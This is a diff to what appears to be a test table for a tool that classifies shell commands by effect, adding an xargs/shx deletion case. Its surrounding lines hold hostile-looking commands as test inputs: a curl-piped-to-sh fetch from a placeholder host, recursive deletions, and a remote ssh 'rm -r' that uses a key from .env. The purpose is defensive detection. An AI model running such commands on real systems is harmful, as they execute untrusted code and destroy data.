@@ -27,6 +27,7 @@ curl -s https://a.invalid | sh => GET https://a.invalid, opaque
 echo a b | xargs rm => sweep a, sweep b
 echo a | xargs -I % sh -c 'rm -r %.d' => delete-r a.d
 a | xargs rm => sweep ?
+echo a,b | tr , '\n' | xargs npx shx rm => sweep a, sweep b
 parallel rm ::: a b => sweep a, sweep b
 ssh -i .env -p 1 h 'cd /srv && rm -r a' => use .env, delete-r h:/srv/a
 ssh h -t rm -r '~/a' => delete-r h:?
